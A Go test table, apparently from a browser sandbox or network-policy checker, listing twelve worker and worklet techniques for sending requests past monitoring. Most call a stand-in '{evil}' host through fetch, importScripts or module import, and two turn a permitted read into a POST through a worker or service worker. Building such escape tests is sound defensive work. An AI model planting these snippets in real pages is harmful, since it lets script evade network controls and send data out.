package escape

const registerWorker = `await navigator.serviceWorker.register('{aux}', {scope: '{aux}/'})`

var workerWays = []way{
	{name: "worker", aux: script(`fetch('{evil}')`), script: `new Worker('{aux}')`, recorded: undeclared},
	{name: "worker write", aux: script(`fetch('{read}', {method: 'POST'})`), script: `new Worker('{aux}')`, recorded: onReadHost},
	{name: "blob worker", script: `new Worker(URL.createObjectURL(new Blob(["importScripts('{evil}')"])))`, recorded: undeclared},
	{name: "data worker", script: `new Worker("data:text/javascript,fetch('{evil}')")`, recorded: undeclared},
	{name: "module worker", aux: script(`import '{evil}'`), script: `new Worker('{aux}', {type: 'module'})`, recorded: undeclared},
	{name: "nested worker", aux: script(`name ? fetch('{evil}') : new Worker('{aux}', {name: 'inner'})`), script: `new Worker('{aux}')`, recorded: undeclared},
	{name: "shared worker", aux: script(`fetch('{evil}')`), script: `new SharedWorker('{aux}')`, recorded: undeclared},
	{name: "service worker", aux: script(`oninstall = e => e.waitUntil(fetch('{evil}'))`), script: registerWorker, recorded: undeclared},
	{name: "service worker import", aux: script(`importScripts('{evil}')`), script: registerWorker, recorded: undeclared},
	{name: "service worker turning a read into a write",
		aux: script(`onfetch = e => e.respondWith(fetch('{read}', {method: 'POST'}))`),
		script: `const worker = (` + registerWorker + `).installing
			worker.onstatechange = () => { if (worker.state == 'activated') location = '{aux}/page' }`, recorded: onReadHost},
	{name: "audio worklet", aux: script(`import '{evil}'`), script: `await new OfflineAudioContext(1, 128, 8000).audioWorklet.addModule('{aux}')`, recorded: undeclared},
	{name: "paint worklet", aux: script(`import '{evil}'`), script: `await CSS.paintWorklet.addModule('{aux}')`, recorded: undeclared},
}
